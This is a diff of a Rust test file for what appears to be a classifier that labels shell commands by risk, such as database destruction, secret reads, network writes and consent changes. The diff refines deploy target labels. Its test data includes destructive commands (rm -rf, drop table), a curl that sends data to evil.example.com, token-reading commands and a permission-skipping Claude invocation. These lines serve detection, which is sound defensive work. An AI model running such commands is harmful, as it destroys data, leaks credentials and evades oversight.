@@ -57,7 +57,7 @@ fn other_targets_are_named_only_when_the_text_is_sure() {
          PGHOST=a.example.com psql -c 'drop table a' => db.destroy a.example.com
          psql -d \"$URL\" -c 'drop table a' => db.destroy
          DATABASE_URL=postgres://db.example.com/x npx prisma migrate deploy => db.migrate db.example.com
-         fly deploy -a shop => deploy shop
+         fly deploy -a shop => deploy shop/production
          docker push ghcr.io/a/b:1 => release.publish ghcr.io/a/b:1
          ssh -p 22 me@web.example.com 'sudo rm -rf /srv; dropdb x' => remote.exec web.example.com; db.destroy
          curl -d x https://localhost@evil.example.com/ => net.write evil.example.com
@@ -70,7 +70,7 @@ fn other_targets_are_named_only_when_the_text_is_sure() {
          set -a; . ./.env; env => secret.read environment
          grep -r token ~/.config/gh => secret.read ~/.config/gh
          sayso install => consent.change
-         claude --bare --dangerously-skip-permissions -p go => consent.change
+         claude --bare --dangerously-skip-permissions -p go => consent.change Claude Code without its hooks
          echo $GITHUB_TOKEN => secret.read GITHUB_TOKEN
          t=$(gh auth token); echo \"${t:0:4}\" >/dev/null; echo $t | cat => secret.read gh",
     );
@@ -177,13 +177,13 @@ fn scripts_and_tasks_are_read() {
          make ship --help =>
          yarn db reset => db.destroy
          npm run db -- status =>
-         npm run up -w @acme/web => deploy
-         pnpm -r run up => deploy
+         npm run up -w @acme/web => deploy web/production
+         pnpm -r run up => deploy web/production
          make -j 4 =>
          make clean OUT=/srv => fs.delete /srv
          make ship => deploy; git.push acme/widgets feature/x
          make -n ship =>
-         just ship prod => deploy shop-prod
+         just ship prod => deploy shop-prod/production
          task ship => release.publish; deploy api
          echo 'git push' > s.sh; sh s.sh => git.push acme/widgets feature/x
          cat > q.sql <<E⏎drop table a;⏎E⏎psql -f q.sql => db.destroy localhost",
